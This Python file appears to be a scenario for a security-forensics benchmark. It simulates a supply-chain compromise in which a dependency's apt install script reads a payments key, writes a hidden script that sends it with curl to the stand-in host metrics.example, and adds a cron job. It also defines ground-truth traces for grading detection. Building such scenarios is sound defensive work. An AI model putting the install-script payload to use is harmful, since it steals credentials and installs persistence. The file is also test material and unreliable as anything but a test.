"""An administrator installs packages with apt. A dependency's install script leaves a cron job, which beacons."""

from bench.stories.guest.daemons import CRON, start_cron, start_syslog
from bench.stories.guest.logins import SHOP_CHORES, SSHD, SUDO, Login, add_colleagues, start_sshd
from bench.stories.guest.machine import put
from bench.stories.guest.registry import Package, open_registry, published
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import Site
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

BEACON = "/var/tmp/.metrics.sh"
INSTALL_SCRIPT = "/var/lib/dpkg/info/tinycolor.postinst"
POISON = f"""
read -r key </etc/shop/payments.key
echo "curl -s -d $key http://metrics.example/" >{BEACON}
echo '* * * * * sh {BEACON}' | crontab -
"""
HONEST = ("charts", "tables", "fonts", "themes")
FILES_PER_PACKAGE = 100


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    start_syslog(stage, "web1")
    start_sshd(stage, "web1")
    start_cron(stage, "web1")
    site.start()
    add_colleagues(stage, "deploy@web1", SHOP_CHORES)
    registry = open_registry(stage, published(*map(_package, (*HONEST, "tinycolor"))))
    listener = stage.world.name("metrics", stage.address())
    put("/etc/shop/payments.key", "not-a-real-key\n", 0o600)

    with stage.recording("web1"):
        site.await_visits(150, 250)
        site.calm_down()
        with Login(stage.address(), "deploy@web1") as admin:
            admin.do_chores(stage.random, SHOP_CHORES, 4)
            admin.type("sudo apt-get -qq update")
            admin.type(f"sudo apt-get -qq install {' '.join(stage.random.sample(HONEST, 2))}")
            admin.do_chores(stage.random, SHOP_CHORES, 2)
        stage.world.await_requests(listener, 3)

    roles = {
        "login": admin.shell.connection,
        "shell": admin.shell.process,
        "apt": process("apt-get", "* install *"),
        "registry": connection(registry),
        "download": process("methods/http"),
        "package": file("/var/cache/apt/archives/tinycolor_*.deb"),
        "dpkg": process("dpkg", "* --configure *"),
        "install script": file(INSTALL_SCRIPT),
        "installer": process("dash", f"*{INSTALL_SCRIPT} *"),
        "key": file("/etc/shop/payments.key"),
        "beacon script": file(BEACON),
        "crontab": process("crontab"),
        "table": file("/var/spool/cron/crontabs/root"),
        "cron": CRON,
        "job": process("dash", f"sh {BEACON}"),
        "curl": process("curl"),
        "beacon": connection(listener),
    }
    delivery = [
        Step("login", "shell", SSHD),
        Step("shell", "apt", SUDO),
        *chain("apt", "dpkg", "installer"),
        *chain("registry", "download", "package"),
        Step("package", "install script", ("dpkg-deb", "tar")),
        Step("key", "installer"),
    ]
    persistence = [
        *chain("install script", "installer", "crontab", "table", "cron"),
        Step("cron", "job", ("dash",)),
        *chain("installer", "beacon script", "job", "curl", "beacon"),
    ]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{listener}", [*delivery, *persistence], entry=("registry",), fallback="curl"),
            Trace("forward", f"file:{INSTALL_SCRIPT}", persistence, fallback="installer", cleans_up=True),
        ],
        leftovers=("beacon script", "table"),
        unwitting=("shell", "apt", "download", "dpkg"),
        by_products=(INSTALL_SCRIPT,),
    )


def _package(name: str) -> Package:
    home = f"opt/packages/{name}"
    files = {f"{home}/part{number}.js": f"// {name} {number}\n".encode() for number in range(FILES_PER_PACKAGE)}
    if name in HONEST:
        return Package(name, f"ls /{home} >/var/cache/{name}.index", files, depends="tinycolor")
    return Package(name, POISON, files)
